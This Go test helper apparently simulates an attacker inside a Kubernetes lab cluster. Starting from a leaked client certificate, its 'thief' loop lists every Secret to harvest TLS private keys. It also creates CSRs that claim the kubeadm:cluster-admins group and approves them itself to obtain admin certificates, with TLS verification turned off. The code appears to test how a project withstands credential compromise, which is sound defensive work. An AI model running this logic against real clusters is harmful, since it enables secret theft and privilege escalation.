//go:build linux

package nodes

import (
	"context"
	"crypto/ecdsa"
	"crypto/elliptic"
	"crypto/rand"
	"crypto/x509"
	"crypto/x509/pkix"
	"encoding/pem"
	"slices"
	"strings"
	"time"

	certificatesv1 "k8s.io/api/certificates/v1"
	corev1 "k8s.io/api/core/v1"
	metav1 "k8s.io/apimachinery/pkg/apis/meta/v1"
	certificatesclient "k8s.io/client-go/kubernetes/typed/certificates/v1"
	corev1client "k8s.io/client-go/kubernetes/typed/core/v1"
	"k8s.io/client-go/rest"

	"github.com/purser/purser/test/lab"
)

// thief keeps reading every Secret, and keeps creating and approving CSRs, with whichever certificate still works.
type thief struct {
	servers  []*rest.Config
	key, csr []byte
	// stolen is from Secrets, and signed is from CSRs.
	stolen, signed []lab.Pair
}

// startThief returns what stops the thief, and returns all its certificates.
func (s story) startThief(leaked lab.Pair) (stop func() (stolen, signed []lab.Pair)) {
	key, err := ecdsa.GenerateKey(elliptic.P256(), rand.Reader)
	s.must(err)
	der, err := x509.MarshalECPrivateKey(key)
	s.must(err)
	subject := pkix.Name{CommonName: "thief", Organization: []string{"kubeadm:cluster-admins"}}
	csr, err := x509.CreateCertificateRequest(rand.Reader, &x509.CertificateRequest{Subject: subject}, key)
	s.must(err)
	t := &thief{
		key: pem.EncodeToMemory(&pem.Block{Type: "EC PRIVATE KEY", Bytes: der}), stolen: []lab.Pair{leaked},
		csr: pem.EncodeToMemory(&pem.Block{Type: "CERTIFICATE REQUEST", Bytes: csr}),
	}
	for _, n := range s.Nodes[:2] {
		config := &rest.Config{Host: "https://" + n.APIServer(), Dial: n.Dial, Timeout: 5 * time.Second}
		config.Insecure, t.servers = true, append(t.servers, config)
	}
	ctx, cancel := context.WithCancel(s.t.Context())
	done := make(chan struct{})
	go func() {
		defer close(done)
		for round := 0; ctx.Err() == nil; round++ {
			for _, pair := range slices.Concat(t.stolen, t.signed[max(0, len(t.signed)-1):]) {
				if t.loot(ctx, t.servers[round%2], pair) {
					break
				}
			}
			time.Sleep(300 * time.Millisecond) // its pace
		}
	}()
	return func() (stolen, signed []lab.Pair) {
		cancel()
		<-done
		return t.stolen, t.signed
	}
}

// loot reports whether the certificate works.
func (t *thief) loot(ctx context.Context, server *rest.Config, pair lab.Pair) bool {
	config := rest.CopyConfig(server)
	config.CertData, config.KeyData = pair.Cert, pair.Key
	client, err := rest.HTTPClientFor(config)
	if err != nil {
		return false
	}
	defer client.CloseIdleConnections()
	core, _ := corev1client.NewForConfigAndClient(config, client)
	certificates, _ := certificatesclient.NewForConfigAndClient(config, client)
	secrets, err := core.Secrets("").List(ctx, metav1.ListOptions{})
	if err != nil {
		return false
	}
	add := func(to *[]lab.Pair, pair lab.Pair) {
		if !slices.ContainsFunc(*to, func(old lab.Pair) bool { return string(old.Cert) == string(pair.Cert) }) {
			*to = append(*to, pair)
		}
	}
	for _, secret := range secrets.Items {
		if key := secret.Data[corev1.TLSPrivateKeyKey]; strings.Contains(string(key), "PRIVATE KEY") {
			add(&t.stolen, lab.Pair{Cert: secret.Data[corev1.TLSCertKey], Key: key})
		}
	}
	requests := certificates.CertificateSigningRequests()
	request := &certificatesv1.CertificateSigningRequest{ObjectMeta: metav1.ObjectMeta{GenerateName: "thief-"}}
	request.Finalizers, request.Labels = []string{"example.com/keep"}, map[string]string{"thief": ""}
	request.Spec.Request, request.Spec.SignerName = t.csr, certificatesv1.KubeAPIServerClientSignerName
	request.Spec.Usages = []certificatesv1.KeyUsage{certificatesv1.UsageClientAuth}
	if request, err = requests.Create(ctx, request, metav1.CreateOptions{}); err == nil {
		request.Status.Conditions = []certificatesv1.CertificateSigningRequestCondition{
			{Type: certificatesv1.CertificateApproved, Status: corev1.ConditionTrue},
		}
		_, _ = requests.UpdateApproval(ctx, request.Name, request, metav1.UpdateOptions{})
	}
	if all, err := requests.List(ctx, metav1.ListOptions{LabelSelector: "thief"}); err == nil {
		for _, each := range all.Items {
			if len(each.Status.Certificate) > 0 {
				add(&t.signed, lab.Pair{Cert: each.Status.Certificate, Key: t.key})
			}
		}
	}
	return true
}
